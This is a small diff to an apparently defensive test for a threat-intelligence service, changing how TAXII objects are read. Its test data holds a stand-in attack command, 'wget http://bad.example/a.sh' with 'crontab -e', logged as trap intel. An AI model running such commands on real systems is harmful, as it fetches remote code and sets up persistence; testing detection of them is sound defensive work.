@@ -135,7 +135,7 @@ def real_intel(live):
     intel.post("/api/trap-intel", trap("wget http://bad.example/a.sh", "crontab -e"))
     intel.post("/api/sightings", {"value": value, "source": "test"})
     campaign = intel.get("/api/campaigns")[0]["id"]
-    listed = soon(lambda: intel.envelope("GET", f"{TAXII}/listed/objects/").get("objects", False))
+    listed = soon(lambda: intel.envelope("GET", f"{TAXII}/listed/objects/").get("objects"))
 
     def rule():
         intel.put("/api/rules/yara/miner", RULE)
